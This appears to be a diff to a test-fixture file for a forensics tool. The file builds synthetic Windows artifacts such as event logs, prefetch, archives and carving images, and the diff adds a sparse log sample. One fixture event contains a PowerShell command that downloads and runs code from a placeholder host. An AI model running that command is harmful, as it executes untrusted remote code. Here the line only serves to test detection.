@@ -61,7 +61,8 @@ const EVENTS = [
   scriptBlock(TIME, "iex (New-Object Net.WebClient).DownloadString('http://relay.example.net')"),
   taskCreated({ time: TIME, name: "\\a", command: PROGRAM }),
 ];
-const LOG = { "Security.evtx": writeLog(EVENTS) };
+const EVTX = writeLog(EVENTS);
+const LOG = { "Security.evtx": EVTX };
 const PREFETCH = writePrefetch({ path: PROGRAM, runs: [TIME, TIME] });
 const SMALL = { [`C/${"long/".repeat(30)}a.lnk`]: LINK, [`C/${PREFETCH.name}`]: PREFETCH.bytes };
 const EXE = writeProgram("viewer");
@@ -89,6 +90,7 @@ function tampered(): Machine {
   const pc = new Machine({ seed: 1, start: "2024-03-12T08:00:00Z", logSize: 192 * 1024 });
   work(pc, "Users/ana", 4);
   pc.create(`Windows/Prefetch/${PREFETCH.name}`, PREFETCH.bytes);
+  pc.create("Windows/System32/winevt/Logs/Security.evtx", EVTX);
   pc.create("Users/Public/a.exe", EXE);
   pc.wait(60).setTimes("Users/Public/a.exe", { created: "2019-12-07T09:08:00Z" });
   pc.secureDelete(pc.create("Users/ana/notes.txt", 9000).path);
@@ -157,7 +159,17 @@ export const TARGETS: Record<string, Target> = {
     (folder, format) => run(folder, "tar", "-cf", "a.tar", `--format=${format}`, "C"),
     ...["gnu", "pax", "ustar"],
   ),
-  gzip: { samples: () => [{ "Security.evtx.gz": gzipSync(LOG["Security.evtx"]) }] },
+  gzip: { samples: () => [{ "Security.evtx.gz": gzipSync(EVTX) }] },
+  sparse: {
+    only: /idx/,
+    samples: () => [{
+      ...LOG,
+      "Security.evtx.idx": samples.jsonLines([
+        { file_length: EVTX.length, length: EVTX.length },
+        { original_offset: EVTX.length, length: 65536 },
+      ]),
+    }],
+  },
   exports: {
     samples: () =>
       [MFTECMD, MFTECMD_J, VISITS, ...Object.values({ ...windows, ...evtxecmd })]
@@ -237,7 +249,7 @@ export const TARGETS: Record<string, Target> = {
     }),
   })),
   carving: {
-    samples: () => [{ "wiped.raw": struct(1 << 20, { 4096: EXE, 65536: LOG["Security.evtx"] }) }],
+    samples: () => [{ "wiped.raw": struct(1 << 20, { 4096: EXE, 65536: EVTX }) }],
   },
   intrusion: { samples: () => [filesIn(repository("cases/intrusion"))] },
   run: { sealed: "run", samples: async () => [await written((at) => sampleRun(join(at, "run")))] },
